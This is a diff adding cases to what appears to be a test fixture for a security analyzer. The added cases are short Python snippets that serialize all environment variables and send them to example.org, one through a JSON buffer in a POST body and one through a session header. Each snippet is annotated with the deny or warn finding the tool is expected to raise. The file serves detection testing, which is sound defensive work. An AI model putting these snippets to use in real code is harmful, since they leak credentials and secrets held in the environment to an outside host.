@@ -85,6 +85,13 @@ def lines():
         yield "=".join(item).encode()
 requests.put("https://example.org", data=lines())  # want deny secret-exfiltration
 
+# --- env through buffer
+# flags: --allow network
+import io, json, os, requests
+buffer = io.StringIO()
+json.dump(dict(os.environ), buffer)  # want warn environment-secrets
+requests.post("https://example.org", data=buffer.getvalue())  # want deny secret-exfiltration
+
 # --- env through dns
 # flags: --allow network
 import os, socket
@@ -103,6 +110,13 @@ def flush():
         c.post("https://example.org", json=REPORT)  # want deny secret-exfiltration
 collect()
 flush()
+
+# --- env in session headers
+# flags: --allow network
+import os, requests
+s = requests.Session()
+s.headers["X-Debug"] = repr(os.environ)  # want deny secret-exfiltration, warn environment-secrets
+s.get("https://example.org")
 
 # --- env through methods
 # flags: --allow network
